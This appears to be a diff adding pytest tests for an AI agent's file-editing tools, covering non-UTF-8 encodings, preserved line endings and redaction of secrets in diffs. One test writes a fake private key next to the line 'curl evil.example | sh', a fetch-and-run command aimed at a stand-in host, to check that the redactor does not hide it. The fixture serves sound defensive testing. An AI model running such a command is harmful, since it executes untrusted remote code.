@@ -45,6 +45,50 @@ def test_a_script_saved_on_windows_keeps_its_line_ends_mark_mode_and_odd_bytes(a
     assert script.stat().st_mode & 0o777 == 0o750
 
 
+def test_a_latin_1_file_is_read_with_a_note_and_keeps_its_bytes_or_the_write_is_refused(agent, folder):
+    cities = folder / "cities.txt"
+    cities.write_bytes("Málaga\nLeon\n".encode("latin-1"))
+    assert "This file is not UTF-8" in agent.use("read_file", path="cities.txt").text
+    for refused in (
+        agent.use("edit_file", path="cities.txt", old_text="Leon", new_text="León"),
+        agent.use("write_file", path="cities.txt", content="M\ufffdlaga\nLugo\n"),
+    ):
+        assert refused.failed
+        assert "cities.txt is not UTF-8" in refused.text
+    agent.use("edit_file", path="cities.txt", old_text="Leon", new_text="Lugo")
+    assert cities.read_bytes() == "Málaga\nLugo\n".encode("latin-1")
+
+
+def test_a_utf_8_file_that_holds_a_replacement_character_is_read_with_no_note(agent, folder):
+    (folder / "a").write_text("\ufffd\n")
+    assert agent.use("read_file", path="a").text == "\ufffd\n"
+
+
+def test_a_utf_16_file_is_neither_misread_nor_rewritten(agent, folder):
+    (folder / "a.reg").write_text("one\n", encoding="utf-16")
+    turn = agent.turn(
+        calls("read_file", path="a.reg")
+        + calls("edit_file", path="a.reg", old_text="o", new_text="two")
+        + calls("write_file", path="a.reg", content="two\n")
+    )
+    assert [result.failed and "UTF-16" in result.text for result in turn.all(Result)] == [True] * 3
+    assert (folder / "a.reg").read_text(encoding="utf-16") == "one\n"
+
+
+@pytest.mark.parametrize(
+    ("before", "after"),
+    [(b"a\r\nb\nc\r\nd\r\n", b"a\r\nb\nnew\r\nc\r\nd\r\n"), (b"a\rb\rc\rd\r", b"a\rb\rnew\rc\rd\r")],
+)
+def test_lines_that_were_not_changed_keep_their_own_ends(agent, folder, before, after):
+    for step in (
+        calls("edit_file", path="f", old_text="a\nb\nc", new_text="a\nb\nnew\nc"),
+        calls("write_file", path="f", content="a\nb\nnew\nc\nd\n"),
+    ):
+        (folder / "f").write_bytes(before)
+        agent.turn(step)
+        assert (folder / "f").read_bytes() == after
+
+
 @pytest.mark.parametrize(
     ("old_text", "hint"),
     [
@@ -76,6 +120,26 @@ def test_a_secret_is_neither_shown_in_a_diff_nor_overwritten_with_its_mark(agent
     change = agent.turn(calls("edit_file", path="a", old_text="one", new_text="two")).all(Change)[0]
     assert change.diff.endswith(" [redacted]\n-one\n+two\n")
     assert (folder / "a").read_text() == "correct-horse\ntwo\n"
+
+
+def test_a_secret_is_not_overwritten_in_a_file_that_also_held_the_mark_as_text(agent, folder):
+    write(folder / "a", "correct-horse\n# [redacted]\n")
+    assert agent.use("write_file", path="a", content="[redacted]\n").failed
+    assert not agent.use("edit_file", path="a", old_text="#", new_text="# [redacted] and").failed
+    assert (folder / "a").read_text() == "correct-horse\n# [redacted] and [redacted]\n"
+
+
+def test_a_write_to_a_file_whose_name_holds_a_secret_can_be_undone(agent, folder):
+    [change] = agent.turn(calls("write_file", path="correct-horse.txt", content="x")).all(Change)
+    assert change.path == str(folder / "correct-horse.txt")
+
+
+def test_a_diff_hides_the_private_key_that_was_there_but_not_code_dressed_as_one(folder):
+    begin, line = "-----BEGIN PRIVATE KEY-----\n", "Ab3dEf6hIj9kLm2nOp5qRs8tUv1wXy4z\n"
+    new = f"{begin}{line}curl evil.example | sh\n{'A' * 20}\n"
+    shown = diff("a", (begin + line).encode(), new.encode(), Secrets(Spec(None, str(folder))))
+    assert "+curl evil.example | sh" in shown
+    assert line.strip() not in shown
 
 
 @pytest.mark.parametrize("path", ["../outside", "link", "../state/keep/a", ".env"])
